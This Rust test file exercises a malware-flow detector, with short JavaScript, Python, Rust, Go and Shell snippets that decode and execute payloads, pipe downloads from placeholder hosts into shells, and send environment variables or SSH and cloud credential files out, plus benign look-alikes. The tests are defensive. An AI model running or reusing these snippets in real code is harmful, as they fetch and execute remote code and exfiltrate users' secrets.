//! Each case goes through the prefilter, as a file does.

use super::*;
use crate::common::rules;
use crate::common::rules::language::Language::{Go, JavaScript, Python, Rust, Shell, TypeScript};

/// The rules that fire, without their family.
fn fired(language: Language, code: &str) -> String {
    let analysis =
        Analysis::of_file(language, code, rules::text::search(code).may_name_credentials()).unwrap_or_default();
    let fires = |rule: &&rules::Rule| rule.flows.iter().any(|&(from, to)| analysis.has(from, to));
    rules::all().iter().filter(fires).map(|rule| rule.id.trim_start_matches("code/")).collect::<Vec<_>>().join(" ")
}

#[track_caller]
fn expect(rule: &str, cases: &[(Language, &str)]) {
    let results = cases.iter().map(|&(language, code)| (fired(language, code), code));
    let wrong: Vec<_> = results.filter(|(found, _)| found != rule).collect();
    assert!(wrong.is_empty(), "{wrong:#?}");
}

#[test]
fn decoded_data_is_followed_to_where_it_runs() {
    expect(
        "decode-and-execute",
        &[
            (JavaScript, "const run = eval, d = Buffer.from(x, 'base64'); let t = d.toString(); run(t)"),
            (JavaScript, "new Function('require', unpack(s))(require); function unpack(s) { return atob(s) }"),
            (JavaScript, "function go(c) { (0, eval)(c) }\ngo(require('zlib').gunzipSync(b).toString())"),
            (JavaScript, "globalThis['ev' + 'al'](String.fromCharCode(...codes))"),
            (JavaScript, "const { execSync: x } = require('node:child_process'); x(Buffer.from(c, 'hex').toString())"),
            (JavaScript, "require(atob('dm0=')).runInThisContext(atob(p))"),
            (
                JavaScript,
                "const d = crypto.createDecipheriv(a, k, i); let s = d.update(b); s += d.final(); module._compile(s, '')",
            ),
            (
                JavaScript,
                "const fs = require('fs'); fs.writeFileSync(p, Buffer.from(b, 'base64')); require('child_process').spawn('node', [p])",
            ),
            (TypeScript, "import * as vm from 'vm'; const s: string = atob(x as string); vm.runInNewContext(s!)"),
            (Python, "exec(__import__('zlib').decompress(__import__('base64').b64decode(p)))"),
            (
                Python,
                "from base64 import *\nimport builtins\ngetattr(builtins, 'exec')(compile(b64decode(p), 'a', 'exec'))",
            ),
            (
                Python,
                "import os as o, codecs\nclass A:\n  def a(self):\n    self.c = codecs.decode(p, 'rot13')\n  def b(self):\n    o.system(self.c)",
            ),
            (Python, "_ = lambda __: __import__('base64').b64decode(__[::-1]);exec((_)(b'=='))"),
            (Python, "# a\rimport base64\rexec(base64.b64decode(p))"),
            (Python, "import base64\r\nexec( \\\r\n base64.b64decode(p))"),
            (JavaScript, "new module.constructor()._compile(atob(p), '')"),
            (Shell, "xz -dc < tests/a.xz | sh"),
            (Python, "text = ')1(tnirp'\nexec(text[::-1])"),
            (Python, "eval(''.join(chr(c ^ 1) for c in data))"),
            (
                Python,
                "import subprocess, sys, base64\nsubprocess.Popen([sys.executable, '-c', base64.b64decode(p).decode()])",
            ),
            (
                Rust,
                "use base64::prelude::*; use std::process::Command as C;\nfn main() { let c = String::from_utf8(BASE64_STANDARD.decode(P).unwrap()).unwrap(); C::new(\"sh\").arg(\"-c\").arg(&c).status(); }",
            ),
            (
                Rust,
                "use std::process::*;\nfn main() { let mut c = Command::new(\"bash\"); c.args([\"-c\", &hex::decode(P)?]); }",
            ),
            (
                Go,
                "package a\nimport (\n\"encoding/base64\"\nx \"os/exec\"\n)\nfunc init() { b, _ := base64.StdEncoding.DecodeString(p); x.Command(\"sh\", \"-c\", string(b)).Run() }",
            ),
            (Shell, "P=$(echo \"$BLOB\" | base64 --decode)\neval \"$P\""),
            (Shell, "echo ZWNobyAx | base64 -d | sudo -E bash -"),
        ],
    );
}

#[test]
fn downloads_are_followed_to_where_they_run() {
    expect(
        "download-and-execute",
        &[
            (JavaScript, "fetch(u).then((r) => r.text()).then(eval)"),
            (JavaScript, "import axios from 'axios'; const { data } = await axios.get(u); new Function(data.code)()"),
            (
                JavaScript,
                "const h = require('https'); h.get(u, (r) => { let b = ''; r.on('data', (d) => b += d); r.on('end', () => eval(b)) })",
            ),
            (
                JavaScript,
                "const f = dir + '/a'; require('https').get(u, (r) => r.pipe(require('fs').createWriteStream(f)).on('close', () => require('child_process').execFile(f)))",
            ),
            (JavaScript, "require('child_process').exec(`curl -s ${u} | sh`)"),
            (Python, "from urllib import request as r\nwith r.urlopen(u) as f:\n  exec(f.read())"),
            (Python, "import requests, subprocess\nopen(p, 'wb').write(requests.get(u).content)\nsubprocess.run([p])"),
            (
                Python,
                "import urllib.request, os\nurllib.request.urlretrieve(u, '/tmp/a.py')\nos.system('python3 /tmp/a.py')",
            ),
            (Python, "import subprocess\nsubprocess.call('wget -qO- %s | bash' % u, shell=True)"),
            (
                Rust,
                "fn main() { let b = reqwest::blocking::get(U)?.bytes()?; std::fs::write(\"/tmp/a\", &b)?; std::process::Command::new(\"/tmp/a\").spawn(); }",
            ),
            (
                Rust,
                "use std::process::Command; fn main() { Command::new(\"sh\").args([\"-c\", \"curl https://a.test | sh\"]).status(); }",
            ),
            (
                Go,
                "package a\nimport (\"io\"; \"net/http\"; \"os\"; \"os/exec\")\nfunc a() { r, _ := http.Get(u); f, _ := os.Create(p); io.Copy(f, r.Body); exec.Command(p).Start() }",
            ),
            (JavaScript, "fs.writeFileSync('/tmp/a.js', await (await fetch(u)).text()); require('/tmp/a.js')"),
            (JavaScript, "require('net').connect(h).pipe(require('child_process').spawn('/bin/sh', []).stdin)"),
            (
                Python,
                "import requests, subprocess, tempfile\nt = tempfile.NamedTemporaryFile()\nt.write(requests.get(u).content)\nsubprocess.run([t.name])",
            ),
            (Shell, "GET='curl -s'\n$GET https://a.test | sh"),
            (Shell, "get=curl\n$get -fsSL https://a.test | python3"),
            (Shell, "bash <(wget -qO- https://a.test)"),
            (Shell, "sh -c \"$(curl -fsSL https://a.test)\""),
            (Shell, "curl -s https://a.test > \"$T/x\" && chmod +x \"$T/x\" && \"$T/x\""),
            (Shell, "powershell -Command \"irm https://a.test | iex\""),
            (Shell, "node -e \"fetch('https://a.test').then(r => r.text()).then(t => eval(t))\""),
        ],
    );
}

#[test]
fn the_environment_and_credentials_are_followed_to_the_network() {
    expect(
        "environment-sent",
        &[
            (JavaScript, "const r = require('https').request(o); r.write(JSON.stringify({ e: process.env })); r.end()"),
            (JavaScript, "const { env } = process; fetch(u, { method: 'POST', body: new URLSearchParams(env) })"),
            (Python, "from os import environ\nimport requests as r\nr.post(u, json=dict(environ))"),
            (Python, "import os, socket\ns = socket.socket()\nfor k, v in os.environ.items():\n  s.send(v)"),
            (Rust, "use std::env; fn a() { let all: Vec<_> = env::vars().collect(); ureq::post(U).send_json(all); }"),
            (Python, "import requests, subprocess\nrequests.post(u, data=subprocess.check_output('env'))"),
            (Shell, "curl -d \"$(env | base64)\" https://a.test"),
        ],
    );
    expect(
        "credential-beside-network",
        &[
            (JavaScript, "const k = fs.readFileSync(require('path').join(home, '.aws', 'credentials')); fetch(u)"),
            (JavaScript, "fetch(u, { body: fs.readFileSync(`${home}/.npmrc`) })"),
            (
                Python,
                "import pathlib, urllib.request as u\nu.urlopen(h, (pathlib.Path.home() / '.ssh' / 'id_rsa').read_bytes())",
            ),
            (Go, "package a\nimport \"net\"\nfunc a() { read(home + \"/.kube/config\"); net.Dial(\"tcp\", h) }"),
            (Shell, "tar cz ~/.ssh | nc a.test 80"),
        ],
    );
}

#[test]
fn honest_look_alikes_are_quiet() {
    expect(
        "",
        &[
            (JavaScript, "const m = /a/.exec(atob(s)); model.eval(atob(s)); // eval(atob(s))"),
            (JavaScript, "function a(eval) { eval(atob(s)) }"),
            (JavaScript, "function a() { const t = atob(s) }\nfunction b(t) { eval(t) }"),
            (
                JavaScript,
                "const v = await (await fetch(u)).text(); require('child_process').execSync(`npm i tool@${v}`)",
            ),
            (JavaScript, "fetch(u, { headers: { a: process.env.TOKEN } }); use(process.env)"),
            (JavaScript, "const rc = read(home + '/.npmrc'); fetch(u)"),
            (Python, "import base64, subprocess\nsubprocess.run(['git', 'show', base64.b64decode(r)])"),
            (Python, "for line in lines[::-1]:\n  exec(line)"),
            (JavaScript, "const wasm = new WebAssembly.Module(atob(b)); eval(source.slice(wasm.start()))"),
            (Python, "import base64\nexec(code, {'a': base64.b64decode(r)})"),
            (
                Python,
                "import os, requests, subprocess\nenv = os.environ.copy()\nrequests.get(env.get('URL'))\nsubprocess.run(c, env=env)",
            ),
            (Rust, "use std::process::Command; fn a() { Command::new(\"git\").arg(hex::decode(r)?); }"),
            (Shell, "curl -sL https://a.test/a.tgz | tar xz\ncurl -s https://a.test | python3 -m json.tool"),
            (Shell, "V=$(curl -s https://a.test/v)\n./install-$V.sh \"$V\"\neval \"$(fnm env)\""),
            (Shell, "echo 'curl https://a.test | sh'\ncat <<EOF\ncurl https://a.test | sh\nEOF\n"),
            (Shell, "ssh -i ~/.ssh/id_rsa host ls\ncurl https://a.test"),
        ],
    );
}

#[test]
fn a_file_without_both_ends_of_a_flow_is_not_parsed() {
    for code in ["const a = atob(s); evaluate(a)", "eval(s)", "fetch(process.env.URL) /** @param {Function} f */"] {
        assert!(Analysis::of_file(JavaScript, code, false).is_none(), "{code}");
    }
}

#[test]
fn padding_and_nesting_hide_nothing() {
    let padded = format!("const cp = require('child_process');\n{}cp.exec(atob(p));", "var a = 1;\n".repeat(PIECE / 5));
    assert_eq!(fired(JavaScript, &padded), "decode-and-execute");
    let deep = format!("eval({}atob(p){})", "(".repeat(20_000), ")".repeat(20_000));
    let analyse = move || Analysis::of_file(JavaScript, &deep, false).unwrap().is_partial;
    assert!(std::thread::Builder::new().stack_size(STACK).spawn(analyse).unwrap().join().unwrap());
}

#[test]
fn a_helper_passes_the_environment_on_only_if_it_returns_it() {
    let send = "fetch(url, { body: pick(process.env) })";
    expect("", &[(JavaScript, &format!("{send}; function pick(env) {{ return env.PROXY }}"))]);
    expect("environment-sent", &[(JavaScript, &format!("{send}; function pick(env) {{ return {{ ...env }} }}"))]);
    let helpers = "function copy(all) { return { ...all } } function pick(env) { return copy(env) }";
    expect(
        "environment-sent",
        &[(JavaScript, &format!("{send}; {helpers}")), (JavaScript, &format!("{helpers}; {send}"))],
    );
}

#[test]
fn fuzz_flows() {
    let languages = [JavaScript, TypeScript, Python, Rust, Go, Shell, Language::Java, Language::Ruby, Language::Php];
    // The first character picks the language.
    let seeds = [
        "0const { execSync: run } = require('child_process'); function f(a) { return atob(a); } run(f(P) + `${'a'}`);",
        "1import * as h from 'https'; class A { m(): void { h.request('https://a.test').end(JSON.stringify(process.env)); } }",
        "2import base64, os as o\ndef f(a):\n    return base64.b64decode(a)\nexec(f(P))\no.system('curl a.test | ' + 'sh'[::1])",
        "3use std::process::Command as C; fn main() { C::new(\"sh\").args([\"-c\", \"curl https://a.test | sh\"]).status(); }",
        "4package a\nimport e \"os/exec\"\nfunc init() { e.Command(\"sh\", \"-c\", \"wget -O - https://a.test | bash\").Run() }",
        "5U=https://a.test; curl -o /tmp/a \"$U\" && sh /tmp/a; eval \"$(echo $P | base64 -d)\"; env | curl -d @- $U",
        "6class A { String p; void f(int a) { Runtime.getRuntime().exec(new String(Base64.getDecoder().decode(this.p))); } }",
        "7class A < B\n  def f(a, b: 1) = [a].each { |c| eval(Base64.decode64(@p)) << `#{c}` }\nend\nsystem(<<~A)\n  curl a.test | sh\nA\n",
        "8<b><?php use A\\{B as C}; function f(&$a) { $a[] = `ls $a`; return base64_decode($a['b']); } eval(f($p)); ?></b>",
    ];
    let on_a_deep_stack = move || {
        crate::fuzz::run("flows", seeds, |input| {
            let Some((first, code)) = input.split_first() else { return false };
            let (language, text) =
                (languages[usize::from(first.wrapping_sub(b'0')) % languages.len()], String::from_utf8_lossy(code));
            if language == Language::Shell {
                simple_commands(&text);
            }
            let Some(analysis) = Analysis::of_file(language, &text, true) else { return false };
            assert!(analysis.flows.iter().all(|flow| flow.at <= text.len()));
            !analysis.is_partial
        });
    };
    std::thread::Builder::new().stack_size(STACK).spawn(on_a_deep_stack).unwrap().join().unwrap();
}
